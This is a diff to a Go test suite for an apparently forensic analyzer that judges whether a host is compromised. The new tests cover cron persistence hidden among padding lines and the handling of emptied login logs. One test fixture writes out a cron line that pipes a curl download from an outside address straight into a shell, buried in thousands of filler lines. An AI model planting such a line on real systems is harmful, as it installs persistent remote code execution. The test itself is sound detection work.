@@ -8,6 +8,7 @@ import (
 	"slices"
 	"strings"
 	"testing"
+	"time"
 
 	"github.com/stretchr/testify/assert"
 	"github.com/stretchr/testify/require"
@@ -123,6 +124,12 @@ func TestLinksAndBindMountsAreFollowed(t *testing.T) {
 	}
 }
 
+func TestPaddingHidesNoJob(t *testing.T) {
+	padding := strings.Repeat("* * * * * root true\n", 5000)
+	padded := padding + "* * * * * root curl http://203.0.113.9/x | sh\n" + padding
+	assert.Equal(t, finding.Compromised, analyze(t, quietHostWith(t, map[string]string{"etc/cron.d/sync": padded})).Verdict)
+}
+
 func TestOnlyALoginLogCanClear(t *testing.T) {
 	for name, text := range map[string]string{
 		"audit.log":     `type=USER_LOGIN msg=audit(1710061200.000:1): pid=9 uid=0 auid=1000 ses=3 msg='op=login acct="ana" exe="/usr/sbin/sshd" addr=198.51.100.1 terminal=ssh res=success'` + "\n",
@@ -143,6 +150,15 @@ func TestAGapKeepsAFindingAndForbidsOnlyTheNoThatNeedsIt(t *testing.T) {
 	holed := analyze(t, quietHostWith(t, map[string]string{"var/log/secure": guessed, "etc/cron.d/job": "-> /opt/job"}))
 	assert.Equal(t, finding.Compromised, holed.Verdict)
 	assert.Equal(t, finding.Unknown, holed.Answers["persistence_established"].Answer)
+}
+
+func TestAFreshImageIsClearedAndEmptiedLogsAreNot(t *testing.T) {
+	for emptied, want := range map[time.Time]finding.Verdict{installed: finding.NoEvidence, installed.AddDate(0, 2, 0): finding.Insufficient} {
+		c := quietHostWith(t, map[string]string{"var/log/wtmp": "", "var/log/dpkg.log": "2024-01-01 00:00:00 install base-files:amd64 <none> 12\n"})
+		require.NoError(t, os.Remove(filepath.Join(c.Evidence[0], "var/log/auth.log")))
+		require.NoError(t, os.Chtimes(filepath.Join(c.Evidence[0], "var/log/wtmp"), emptied, emptied))
+		assert.Equal(t, want, analyze(t, c).Verdict)
+	}
 }
 
 func TestAVolumeThatACopyLeftBehindIsAGap(t *testing.T) {
